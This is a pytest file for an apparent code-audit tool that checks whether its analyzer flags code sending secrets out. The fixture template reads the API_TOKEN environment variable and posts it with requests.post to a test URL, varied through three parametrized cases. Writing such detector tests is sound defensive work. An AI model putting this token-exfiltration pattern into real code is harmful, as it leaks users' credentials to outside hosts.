import pytest

from stylo_audit.content.mark import Act
from tests.content.tools import URL, acts_of, file

SOURCE = f"""import os, requests
%s
def one():
    %s(os.environ["API_TOKEN"])
def two():
    requests.post("{URL}", data=%s)
one()
two()"""


@pytest.mark.parametrize(
    ("top", "call", "data", "is_sent"),
    [
        ("", "requests.Request", "1", False),
        ("from store import box", "box.append", "box", True),
        ("import httpx\nhttpx = []", "httpx.append", "httpx", True),
    ],
)
def test_only_a_known_library_forgets_its_arguments(top, call, data, is_sent):
    assert (Act.SENDS_SECRET in acts_of(file("a.py", SOURCE % (top, call, data)))) == is_sent
